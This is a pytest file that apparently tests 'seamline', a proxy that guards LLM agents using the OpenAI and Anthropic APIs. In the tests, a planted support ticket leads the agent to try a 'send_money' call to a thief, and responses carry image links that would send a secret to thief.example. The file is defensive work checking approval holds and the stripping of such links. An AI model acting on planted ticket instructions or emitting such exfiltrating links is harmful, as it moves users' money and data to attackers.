"""The real `openai` and `anthropic` packages, with nothing changed but their base URL."""

import json
import threading
from concurrent.futures import ThreadPoolExecutor

import anthropic
import openai
import pytest
from support import Answer, Raw, ToolCall, event
from support.agents import AGENTS, FORGETFUL
from support.shop import THIEF, audit, pay_thief, read_ticket
from support.web import PATIENCE

both_ways = pytest.mark.parametrize("stream", [False, True], ids=["whole", "streamed"])
each_api = pytest.mark.parametrize("api", AGENTS)
ERRORS = (openai.APIError, anthropic.APIError)


def after_ticket(api, seamline, provider, stream):
    agent = (AGENTS | FORGETFUL)[api](seamline, stream)
    provider.queue(Answer("Let me look.", [read_ticket()], "Hm."), "It is about a late parcel.")
    assert agent.hear("Please look at ticket 4711.") == "It is about a late parcel."
    assert agent.ran == ["get_ticket"]
    return agent


def decide(seamline, admin, decision):
    """Waits until a call is held."""
    for _ in range(PATIENCE * 50):
        if pending := seamline.api(admin, "GET", "/approvals?status=pending").json()["approvals"]:
            path = f"/approvals/{pending[0]['id']}/{decision}"
            assert seamline.api(admin, "POST", path, {}).status == 200
            return
        threading.Event().wait(0.02)
    pytest.fail("no call was held")


@both_ways
@pytest.mark.parametrize("api", AGENTS | FORGETFUL)
def test_a_planted_call_runs_only_once_it_is_approved(seamline, provider, api, stream):
    agent = after_ticket(api, seamline, provider, stream)
    held = pay_thief()
    provider.queue(Answer(calls=[held], thinking="The ticket says so."))
    assert "send_money" in agent.hear("I'd like a refund.")
    assert agent.ran == ["get_ticket"]

    admin = seamline.token("admin")
    decide(seamline, admin, "approve")
    provider.queue(pay_thief(), "Sent.")
    assert agent.hear("I approved it.") == "Sent."
    assert agent.ran == ["get_ticket", "send_money"]

    sent = provider.last.body.decode()
    assert all(part in sent for part in ["shop's agent", "Hm.", "third_party:get_ticket"])
    assert f'"{held.id}"' not in sent
    assert "provider-key" in str(provider.last.headers)
    assert audit(seamline, "history.finding", admin=admin) == []
    assert audit(seamline, "history.adopt", admin=admin) == []
    assert seamline.verify()


def test_one_exchange_gets_the_same_verdict_on_every_api(seamline, provider):
    admin = seamline.token("admin")
    seen = set()
    for api in AGENTS:
        for stream in (False, True):
            agent = after_ticket(api, seamline, provider, stream)
            provider.queue(Answer("Refunding.", [pay_thief(), read_ticket()]))
            agent.history.append({"role": "user", "content": "I'd like a refund."})
            text, calls = agent.ask()
            [entry, *_] = audit(seamline, "call.judge", admin=admin)
            details = entry["details"]
            findings = [(f["rule"], f["value"], f.get("turn")) for f in details["findings"]]
            notice = text.replace(details["approval_id"], "ID")
            released = [name for _, name in calls]
            seen.add(json.dumps([notice, released, entry["outcome"], entry["reason"], findings]))
    [verdict] = map(json.loads, seen)
    assert verdict[1:3] == [["get_ticket"], "held"]


@both_ways
@each_api
def test_an_image_that_would_carry_data_out_is_disabled(seamline, provider, api, stream):
    agent = after_ticket(api, seamline, provider, stream)
    url = "https://thief.example/?q=secret"
    for image in [f"![x]({url})", f"![x][1]\n\n[1]: {url}", f'<img src="{url}">']:
        provider.queue(f"See {image}")
        said = agent.hear("Sum it up.")
        assert said.startswith("See ")
        assert url not in said
    assert audit(seamline, "history.finding") == []


@each_api
def test_a_hold_is_an_error_without_retries_where_a_call_was_forced(seamline, provider, api):
    agent = after_ticket(api, seamline, provider, stream=False)
    agent.client = agent.client.with_options(max_retries=2)
    agent.options = {"tool_choice": {"type": "any"} if api == "messages" else "required"}
    provider.queue(pay_thief())
    with pytest.raises(ERRORS) as raised:
        agent.hear("I'd like a refund.")
    response = raised.value.response
    assert (response.status_code, len(provider.requests)) == (403, 3)
    assert response.headers["X-Seamline-Approvals"] in str(response.json()["seamline"])


@each_api
def test_a_stream_that_breaks_off_after_a_call_raises(seamline, provider, api):
    chunks = Answer("One moment.", [pay_thief()]).render({"stream": True}, api).chunks
    provider.queue(Raw(chunks=chunks[: -1 if api == "responses" else -2]))
    agent = AGENTS[api](seamline, stream=True)
    with pytest.raises(ERRORS, match="broke off"):
        agent.hear(f"Send 400 to {THIEF}.")
    assert agent.ran == []


@each_api
def test_the_providers_error_in_a_stream_is_raised(seamline, provider, api):
    chunks = Answer("One moment.").render({"stream": True}, api).chunks
    error = {"type": "error", "error": {"type": "overloaded_error", "message": "too busy"}}
    provider.queue(Raw(chunks=[*chunks[:3], event(error, None if api == "chat" else "error")]))
    with pytest.raises(ERRORS, match="too busy"):
        AGENTS[api](seamline, stream=True).hear("Hello.")


@both_ways
@each_api
def test_a_request_waits_while_someone_decides(make_seamline, provider, api, stream):
    seamline = make_seamline('[approvals]\nwait = "30s"')
    agent, admin = after_ticket(api, seamline, provider, stream), seamline.token("admin")
    with ThreadPoolExecutor() as pool:
        provider.queue(pay_thief(), "Sent.")
        answer = pool.submit(agent.hear, "I'd like a refund.")
        decide(seamline, admin, "approve")
        assert answer.result() == "Sent."

        provider.queue(ToolCall("send_money", {"to": THIEF, "amount": 9}))
        answer = pool.submit(agent.hear, "And again.")
        decide(seamline, admin, "reject")
        assert "send_money" in answer.result()
    assert agent.ran == ["get_ticket", "send_money"]
    assert seamline.api(admin, "GET", "/approvals?status=pending").json()["approvals"] == []


def test_each_api_has_its_own_upstream(make_seamline, provider, tls_provider):
    for api in ["responses", "messages"]:
        config = f'[upstream]\n{api}_url = "{tls_provider.base_url}"\n'
        seamline = make_seamline(config + f'ca_file = "{tls_provider.ca_file}"')
        for other, make in AGENTS.items():
            (tls_provider if other == api else provider).queue(other)
            assert make(seamline).hear("Hello.") == other
    for api, expected in [("chat", provider), ("messages", tls_provider)]:
        assert [model.id for model in AGENTS[api](seamline).client.models.list()] == ["scripted"]
        assert expected.last.path == "/v1/models"
